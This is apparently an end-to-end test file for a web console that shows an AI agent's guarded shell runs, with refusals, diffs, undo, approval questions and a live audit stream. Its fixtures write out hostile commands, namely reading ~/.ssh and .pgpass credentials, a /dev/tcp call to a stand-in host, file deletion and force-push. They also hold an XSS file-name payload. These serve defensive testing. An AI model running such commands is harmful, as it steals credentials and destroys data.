// The console as a person uses it. Later tests look at the runs of earlier ones.

import assert from "node:assert/strict";
import fs from "node:fs";
import { after, before, test } from "node:test";
import {
  guarded,
  HOME,
  look,
  lookNarrow,
  OWN_POLICY,
  onPage,
  openRun,
  POLICY,
  PROJECT,
  press,
  read,
  seen,
  setUp,
  write,
} from "./fixture.js";

const MARKUP = "<img src=x onerror=alert(1)>\u202egnp.sh";

let fixture;
before(async () => {
  fixture = await setUp();
});
after(() => fixture.tearDown());

test("every page says what to do while it is empty", () =>
  onPage(fixture, "", async (page) => {
    await seen(page, "No runs in this time");
    assert.ok(!page.url().includes("token"));
    await look(page, "empty");
    for (const [link, text] of [
      ["Audit stream", "No records yet"],
      ["Questions", "No question is waiting"],
      ["Policy", "No rules of your own yet"],
    ]) {
      await page.getByRole("link", { name: link }).press("Enter");
      await seen(page, text);
    }
    await page.reload();
    await seen(page, "Valid:");
    await page.evaluate(() => sessionStorage.setItem("token", "stale"));
    await page.getByRole("link", { name: "Questions" }).click();
    await page.reload();
    await seen(page, "No question can reach you");
    await page.evaluate(() => sessionStorage.clear());
    await page.reload();
    await seen(page, "This page needs its link");
  }));

test("the overview ranks rules and runs", async () => {
  write(POLICY, OWN_POLICY.replaceAll("\n", "\r\n"));
  write(`${HOME}/.ssh/id_ed25519`, "");
  write(`${PROJECT}/../.pgpass`, "");
  write(`${PROJECT}/db/001.sql`, "create table orders (id int);\n");
  write(`${PROJECT}/src/cart.py`, "def total(items):\n    return sum(items) - 1\n");
  write(`${PROJECT}/test.sh`, "sleep 0.3\npython3 -B src/cart.py\ngrep -rq total src\n");
  const key = ["postgres://shop", "k7Qzp2Xv9LmR@db/shop"].join(":");
  write(
    `${PROJECT}/result.json`,
    JSON.stringify({ hook_event_name: "PostToolUse", tool_name: "Bash", tool_response: key }),
  );
  write(
    `${PROJECT}/fix.sh`,
    `sh test.sh; cat ../.pgpass; sed -i 's/ - 1//' src/cart.py; sleep 0.2; echo '-- totals' >>db/001.sql
    guard hook codex <result.json; cat ~/.ssh/id_ed25519; : </dev/tcp/paste.example/443; rm README.md; sh test.sh; git push --force; true`,
  );
  await guarded("write-docs", "ls src >files.txt; touch page{1..100}.md; rm page*.md");
  await guarded("upgrade-deps", "cat ../.pgpass; cat ../.pgpass");
  await guarded("fix-tests", "bash fix.sh");
  await onPage(fixture, "#/?minutes=60", async (page) => {
    await seen(page, "in 3 runs");
    const names = (title) => page.locator("section", { hasText: title }).locator("li a").allTextContents();
    assert.deepEqual(await names("Riskiest runs"), ["fix-tests", "upgrade-deps"]);
    assert.equal((await names("Most-hit rules"))[0], "tokens");
    await look(page, "overview");
    await lookNarrow(page, "overview");
  });
});

test("a run's lists give each refusal its reason, and a reload keeps the tab", () =>
  onPage(fixture, "", async (page) => {
    await openRun(page, "fix-tests");
    await page.getByRole("button", { name: /^\d+ refused$/ }).click();
    const reason = page.getByRole("row", { name: /git push --force/ }).locator("div.soft");
    assert.match(await reason.textContent(), /history/);
    await look(page, "refusals");
    await lookNarrow(page, "refusals");
    await page.getByRole("button", { name: /Processes/ }).click();
    await page.reload();
    const depth = (text) =>
      page
        .locator(".branch", { hasText: text })
        .first()
        .evaluate((it) => +it.style.getPropertyValue("--depth"));
    assert.deepEqual(
      [await depth("└ bash fix.sh"), await depth("sh test.sh"), await depth("python3 -B")],
      [1, 2, 3],
    );
    await look(page, "processes");
    await lookNarrow(page, "processes");
    for (const [tab, text] of [
      [/Files read/, "shop/fix.sh"],
      [/Files written/, "migrations"],
      [/Refusals/, "paste.example"],
      [/Rail findings/, "before_model"],
    ]) {
      await page.getByRole("button", { name: tab }).click();
      await page.getByRole("table").getByText(text).first().waitFor();
    }
  }));

test("a run's page has each step with its diff and its own undo", () =>
  onPage(fixture, "", async (page) => {
    await openRun(page, "fix-tests");
    await page.locator("section", { hasText: "Waiting for you" }).getByText("guard allow").first().waitFor();
    const step = page.locator(".steps > li", { hasText: "sed -i" }).last();
    await step.getByText("Diff").click();
    await step.getByText("-    return sum(items) - 1").waitFor();
    await look(page, "run");
    await lookNarrow(page, "run");
    await step.getByRole("button", { name: /Undo step/ }).click();
    await press(page, "Undo");
    await step.getByText("undone").waitFor();
    assert.ok(read(`${PROJECT}/src/cart.py`).includes("- 1") && !fs.existsSync(`${PROJECT}/README.md`));
    await page.getByText("All that differs").click();
    await page.locator(".changes").last().getByText("README.md").waitFor();
    await press(page, "Undo everything");
    await press(page, "Undo");
    await seen(page, "No changes. All is as it was before.");
    assert.equal(read(`${PROJECT}/README.md`), "# Shop\n");
  }));

test("the stream is live, can be searched by keyboard, and shows markup as text", () =>
  onPage(fixture, "#/stream", async (page) => {
    await seen(page, "200 records");
    await look(page, "stream");
    await lookNarrow(page, "stream");
    await press(page, "Show older");
    await page.locator("tbody tr").nth(200).waitFor();
    await page.getByLabel("Follow live").check();
    await page.locator("main").focus();
    await page.keyboard.type("/ONERROR");
    await seen(page, "No record matches");
    await guarded("<b>bold</b>", `touch '${MARKUP}' a 'a  (edited since)'`);
    await page.getByLabel("Kind").selectOption("write");
    await seen(page, "shop/<img src=x onerror=alert(1)>\\u{202e}gnp.sh");
    await page.getByRole("link", { name: "<b>bold</b>" }).first().click();
    await page.getByText("All that differs").click();
    await page.locator(".changes", { hasText: "<img src=x" }).waitFor();
    assert.equal(await page.locator("main img, main b").count(), 0);
    await press(page, "Undo a (edited since)");
    await press(page, "Undo");
    await seen(page, "Restored 0, removed 1.");
    assert.ok(fs.existsSync(`${PROJECT}/a`));
  }));

test("search finds a row by the text that it shows, and no row outlasts its filter", async () => {
  await guarded("quoting", "/bin/echo 'two words' \"it's\" >/dev/null; touch 'tab\tbed'");
  await onPage(fixture, "#/stream?run=quoting", async (page) => {
    const rows = page.locator("tbody tr");
    for (const part of ["/bin/echo 'two", "tab\\tbed"]) {
      await page.getByLabel("Search").fill("");
      const shown = await page.locator("summary", { hasText: part }).first().textContent();
      await page.getByLabel("Search").fill(shown);
      assert.equal(await rows.count(), 0);
      await rows.getByText(shown).first().waitFor();
    }
  });
});

test("an open console is asked, and a closed one is not", async () => {
  const push = () => guarded("release", "git push --force origin main; echo status $?");
  await onPage(fixture, "", async (page) => {
    await seen(page, "Verdicts over time");
    const refused = push();
    await page.getByRole("link", { name: "Questions 1" }).click();
    await seen(page, "git push --force origin main");
    await page.getByRole("button", { name: "Refuse" }).click({ trial: true });
    await look(page, "questions");
    await press(page, "Refuse");
    assert.match((await refused).text, /status 126/);
    await seen(page, "No question is waiting");
    await page.getByRole("row", { name: /git push.*Refused/ }).waitFor();
    const allowed = push();
    await press(page, "Allow once");
    assert.match((await allowed).text, /not a git repository/);
  });
  assert.match((await push()).text, /nobody is there to ask/);
});

test("a question shows its deadline, and stays in sight once that has passed", () =>
  onPage(fixture, "#/questions", async (page) => {
    await seen(page, "No question is waiting");
    const late = guarded("late", "git push --force; echo status $?", "--ask-timeout", "4");
    assert.match(await page.getByRole("timer").textContent(), /Refused in 0:0[1-4] with no answer/);
    await seen(page, "Refused: no answer came in time");
    assert.match((await late).text, /status 126/);
  }));

test("what is always allowed can be seen and taken back", async () => {
  const push = () => guarded("release", "git push --force origin next");
  await onPage(fixture, "#/questions", async (page) => {
    await seen(page, "What you always allow is listed here");
    const first = push();
    await press(page, "Always allow");
    await first;
    assert.match((await push()).text, /not a git repository/);
    await page.getByRole("button", { name: /^Forget git push/ }).waitFor();
    await look(page, "remembered");
    await lookNarrow(page, "remembered");
    await page.getByRole("button", { name: /^Forget git push/ }).click();
    await seen(page, "What you always allow is listed here");
  });
  assert.match((await push()).text, /nobody is there to ask/);
});
